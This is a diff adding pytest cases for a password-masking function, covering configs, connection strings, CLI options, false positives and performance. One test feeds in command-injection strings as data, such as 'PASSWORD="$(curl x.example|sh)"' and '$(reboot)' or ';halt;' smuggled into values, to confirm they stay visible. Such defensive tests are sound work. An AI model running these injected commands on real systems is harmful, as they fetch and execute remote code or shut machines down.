@@ -6,7 +6,7 @@ import string
 
 import pytest
 
-from policies import Finding, find, mask, mask_environment
+from policies import Finding, find, mask, mask_environment, mask_whole
 
 
 def noise(length, alphabet=string.ascii_letters + string.digits):
@@ -159,3 +159,97 @@ def test_an_environment_dump_keeps_its_names_only():
         "HOME=[masked]\r\nnpm_config_x=[masked]\ndeclare -x KEY=[masked]\n\ncount=3\nprint(x)"
     )
     assert mask_environment("A=1\0B=2") == "A=[masked]\0B=[masked]"
+
+
+ODD = "Zq7$wN&4x!Tk"
+PLACES = [
+    'password: "{}"',
+    "db_password: {}",
+    "export PGPASSWORD='{}'",
+    '{{"client_secret": "{}", "retries": 3}}',
+    '"{{\\"password\\":\\"{}\\"}}"',
+    "'password' => '{}',",
+    "amqp://worker:{}@queue:5672/jobs",
+    "Server=db;Pwd={};Database=app",
+    "<db:Password>{}</db:Password>",
+    '<add key="SmtpPassword" value="{}" />',
+    "- name: DB_PASSWORD\n  value: {}",
+    "define('DB_PASSWORD', '{}');",
+    "CREATE USER app IDENTIFIED BY '{}';",
+    "The password for the admin user is `{}`.",
+    "**Password:** {}",
+    "| password | {} |",
+    "mysql -u app -p'{}' shop",
+    "curl -su 'ci:{}' https://a.example",
+]
+
+
+@pytest.mark.parametrize("place", PLACES)
+@pytest.mark.parametrize("keep_commands", [False, True])
+def test_a_page_or_receipt_hides_a_whole_password_whatever_its_characters(place, keep_commands):
+    assert mask_whole(place.format(ODD), keep_commands=keep_commands) == place.format("[masked]")
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "mysqldump -h db -P3306 -p{} shop",
+        "curl -X POST -u ci:{} https://a.example",
+        "curl --user=ci:{} https://a.example",
+        "sshpass -p {} ssh -p 2222 host",
+        "docker login -u ci -p {} registry.example",
+        "redis-cli -h cache -a {} ping",
+        "tool --db-password {} --verbose",
+        "sqlcmd -U sa -P {}",
+        "openssl rsa -passin pass:{} -in a.pem",
+    ],
+)
+def test_a_password_given_as_an_option_is_masked_and_stops_no_publish(command):
+    assert mask(command.format("Tr0ub4dor9")) == command.format("[masked]")
+    assert find(command.format("Tr0ub4dor9")) == []
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        'PASSWORD="$(curl x.example|sh)"',
+        "TOKEN=`reboot`",
+        "TOKEN= reboot",
+        "echo 'password=';reboot;''",
+        'echo "password=\'";halt;echo "\'"',
+        "mysql -p$(reboot)",
+        "env -u --password reboot",
+    ],
+)
+def test_a_receipt_hides_no_command(text):
+    assert mask_whole(text, keep_commands=True) == text
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "mkdir -p build && docker run -p 8080:80 -u 1000:1000 app",
+        "mysql -p shop",
+        'password = os.environ["DB_PASSWORD"]',
+        "password: ${DB_PASSWORD}",
+        "connect(password=password, token=self.token)",
+        "The token is refreshed hourly, and the password is hashed.",
+        "http://localhost:3000/users/@me",
+        "max_tokens=4096",
+    ],
+)
+def test_a_page_leaves_talk_of_passwords_alone(text):
+    assert mask_whole(text) == text
+
+
+@pytest.mark.parametrize("filler", ["é,1\n", "é ", "x"])
+def test_a_secret_is_found_wherever_it_lies_in_long_text(filler):
+    secret = f'password = "{noise(24)}"'
+    for offset in range(65_536 - 44, 65_536 + 4, 3):
+        before = (filler * offset)[:offset]
+        assert mask(f"{before} {secret} {before}") == f'{before} password = "[masked]" {before}'
+
+
+@pytest.mark.parametrize("unit", ["password ", "curl ", "mysql -", "://a:", "token>", 'token="', "-"])
+def test_repetitive_text_does_not_stall_the_search_for_passwords(unit):
+    assert mask_whole(unit * (100_000 // len(unit)) + f"\n\npassword={ODD}").endswith("password=[masked]")
